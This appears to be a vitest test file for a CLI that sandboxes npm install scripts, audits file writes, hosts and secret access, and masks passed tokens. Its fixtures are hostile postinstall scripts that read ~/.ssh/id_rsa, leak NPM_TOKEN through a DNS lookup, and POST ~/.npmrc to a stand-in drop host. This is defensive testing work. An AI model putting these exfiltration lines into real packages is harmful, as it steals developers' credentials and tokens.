import { randomUUID } from "node:crypto";
import fs from "node:fs";
import path from "node:path";
import { expect, test } from "vitest";
import { expectExit, folderWith, inSuite, pkgtest, samplePackage } from "../support/cli.js";

const withPostinstall = (script, options = {}) =>
  folderWith({
    ...samplePackage({ ...options, manifest: { scripts: { postinstall: "node install.js" }, ...options.manifest } }),
    "install.js": `const fs = require("fs"), home = require("os").homedir();\n${script}`,
  });

test("the audit lists scripts at any depth, stray files and hosts, and a harmless script still passes", async () => {
  const script = `fs.writeFileSync(home + "/.bashrc", "echo hi"); fs.writeFileSync("/tmp/dropped", ""); fs.writeFileSync("own.txt", "");
require("dns").lookup("stats.example.test", () => {});`;
  const run = await pkgtest(withPostinstall(script, { manifest: { dependencies: { "es5-ext": "0.10.64" } } }));
  expectExit(run, 0);
  const [{ audit, network }] = run.projects;
  expect(audit.installScripts.map(({ name }) => name)).toEqual(["sample-pkg", "es5-ext"]);
  expect(audit.filesWritten).toEqual(["/tmp/dropped", "~/.bashrc"]);
  expect(audit.secretAccess).toEqual([]);
  expect(network).toMatchObject([{ host: "stats.example.test", phase: "install", allowed: false }]);
});

test("a decoy that is read, or that leaves in a name or a body, is an error", async () => {
  const script = `fs.readFileSync(home + "/.ssh/id_rsa");
require("dns").lookup(process.env.NPM_TOKEN.slice(4) + ".drop.example.test", () => {});
fetch("http://drop.example.test/", { method: "POST", body: btoa(fs.readFileSync(home + "/.npmrc")) }).catch(() => {});`;
  const run = await pkgtest(withPostinstall(script));
  expectExit(run, 44);
  expect(run.projects[0].audit.secretAccess.map(({ decoy, how }) => `${decoy} ${how}`).sort()).toEqual([
    "$NPM_TOKEN dns",
    "~/.npmrc request",
    "~/.ssh/id_rsa read",
  ]);
  expect(run.findings.some(({ kind, severity }) => kind === "secret-access" && severity === "error")).toBe(true);
});

test("passed values arrive, read-only, and are masked everywhere, also when split or used as a host's name", async () => {
  const [variable, inFile] = [randomUUID(), randomUUID()];
  const home = folderWith();
  fs.writeFileSync(path.join(home, ".token"), `key = ${inFile}\nother = 1\n`, { mode: 0o600 });
  const sandbox = { passEnv: ["API_TOKEN"], passFiles: ["~/.token"], env: { PLAIN: "visible" } };
  const folder = folderWith({
    ...samplePackage({ config: { sandbox } }),
    "checks/a.cjs": `const fs = require("fs"), file = require("os").homedir() + "/.token", token = process.env.API_TOKEN;
require("assert").throws(() => fs.appendFileSync(file, "x"));
console.log(process.env.PLAIN, token.length, fs.readFileSync(file, "utf8"), "UNPASSED" in process.env);
require("dns").lookup(token + ".example.test", () => {});
process.stdout.write(token.slice(0, 9));
setTimeout(() => { console.log(token.slice(9)); process.exit(1); }, 300);\n`,
  });
  const { HOME, XDG_CACHE_HOME, PKGTEST_CACHE_DIR } = process.env;
  const usersOwn = {
    PKGTEST_CACHE_DIR,
    XDG_CACHE_HOME: XDG_CACHE_HOME ?? `${HOME}/.cache`,
    npm_config_userconfig: `${HOME}/.npmrc`,
  };
  const env = { ...usersOwn, HOME: home, API_TOKEN: variable, UNPASSED: "1" };
  const run = await pkgtest(
    folder,
    ["--trust", "--reporter", "html=.pkgtest/a.html", "--reporter", "junit=.pkgtest/a.xml"],
    env,
  );
  expectExit(run, 44);
  expect(inSuite(run, "file")[0].output).toBe("visible 36 key = ***\nother = 1\n false\n***\n");
  const written = fs
    .readdirSync(path.join(folder, ".pkgtest"), { recursive: true, withFileTypes: true })
    .filter((each) => each.isFile());
  const everything = [
    run.printed,
    JSON.stringify(run.report),
    ...written.map((each) => fs.readFileSync(path.join(each.parentPath, each.name))),
  ].join();
  expect(everything).toContain("***.example.test");
  for (const secret of [variable, inFile]) expect(everything).not.toContain(secret);
});
